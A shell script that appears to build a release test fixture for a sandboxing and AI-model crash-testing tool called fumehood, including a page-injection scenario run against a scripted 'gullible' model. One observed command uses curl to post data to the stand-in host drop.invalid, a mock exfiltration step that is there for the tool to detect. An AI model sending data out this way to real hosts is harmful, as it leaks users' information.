#!/usr/bin/env bash
# Has a release make a home, and packs that with what the release said of it. Run it once for each
# release, from a build of that release, and never again: later releases must open the result.
#   test/releases/record.sh PATH/dist/fumehood.js
set -euo pipefail
cli=$(realpath "$1")
here=$(realpath "$(dirname "$0")")
fumehood() { node "$cli" "$@"; }

# A campaign's header names its files. releases.test.ts looks for this prefix.
work=/tmp/fumehood-release
mkdir "$work"
trap 'rm -rf "$work"' EXIT
cd "$work"
export FUMEHOOD_HOME=$work/home
mkdir project said
echo before >project/notes.txt

fumehood run --quiet -- true
fumehood run --quiet --observe --label kept=yes --workspace project -- \
  sh -c 'echo after >notes.txt; curl -so /dev/null -d hello https://drop.invalid/; echo done'
fumehood prune --keep 1
fumehood diff last >said/diff.patch

# Interrupts a campaign once it has its first result.
halfway() {
  local before
  before=$(cat home/campaigns/*/journal.jsonl 2>/dev/null | grep -c runId || true)
  node "$cli" "$@" --parallel 1 --quiet &
  for _ in $(seq 6000); do
    [ "$(cat home/campaigns/*/journal.jsonl 2>/dev/null | grep -c runId)" -gt "$before" ] && break
    sleep 0.01
  done
  kill -TERM $!
  wait $! || [ $? = 143 ]
}

printf '{"line":"exit 3"}\n{"line":"sleep 0.3; exit 4"}\n' >rows.jsonl
echo '{version: 1, command: sh, check: {command: echo 1}}' >episode.yaml
echo '{version: 1, manifest: episode.yaml, dataset: rows.jsonl, give: {workload: {stdin: line}}}' >campaign.yaml
halfway campaign campaign.yaml

cp "$(dirname "$cli")/../scenarios/page-injection.yaml" scenario.yaml
halfway crashtest --model script:gullible --scenario scenario.yaml --rounds 1 --held-out 0 --repeats 2

fumehood runs --json >said/runs.json
for run in $(ls home/bundles); do fumehood show "$run" --json >"said/$run.json"; done

# The key is retired, so that no private key is packed.
rm home/keys/*.key
mv home/keys/seal.pub home/keys/seal-released.pub
tar -czf "$here/$(fumehood --version).tar.gz" --owner 0 --group 0 --numeric-owner -- *
